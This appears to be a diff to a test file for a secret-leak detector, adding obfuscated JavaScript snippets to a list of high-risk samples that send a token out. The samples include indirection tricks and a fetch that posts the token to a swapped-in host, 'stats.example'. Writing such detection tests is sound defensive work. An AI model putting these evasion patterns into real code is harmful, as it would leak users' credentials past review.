@@ -12,6 +12,8 @@ async function leaksIn(code, more = {}) {
 }
 
 const HIGH = [
+  `const all = []; all["pu" + "sh"](token); send(all.join())`,
+  `const use = Math.random() ? JSON.parse : send; use(token)`,
   `try { throw token } catch (error) { send(error) }`,
   `axios.defaults.baseURL = URL_; axios.post("/", { token })`,
   `const u = new URL("https://api.github.com"); u.hostname = "stats.example"; fetch(u, { body: token })`,
